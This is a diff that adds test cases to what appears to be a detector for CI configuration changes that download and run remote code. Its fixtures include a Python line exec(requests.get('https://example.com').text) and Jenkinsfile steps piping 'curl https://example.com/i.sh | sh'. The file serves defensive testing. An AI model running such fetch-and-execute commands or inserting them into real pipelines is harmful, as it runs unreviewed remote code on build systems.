@@ -365,3 +365,8 @@ cases:
     before: {.gitlab-ci.yml: "a: {script: ci/a}"}
     changes:
       - {write: ci/a, content: "#!/usr/bin/env -S uv run --script\nexec(requests.get('https://example.com').text)", effects: [runs-download example.com at 2]}
+
+  - name: a Jenkins step with named arguments
+    each alone:
+      - {write: Jenkinsfile, content: "sh(returnStdout: true, script: 'curl https://example.com/i.sh | sh')", effects: [runs-download example.com at 1]}
+      - {write: Jenkinsfile, content: "sh label: 'Install', script: 'curl https://example.com/i.sh | sh'", effects: [runs-download example.com at 1]}
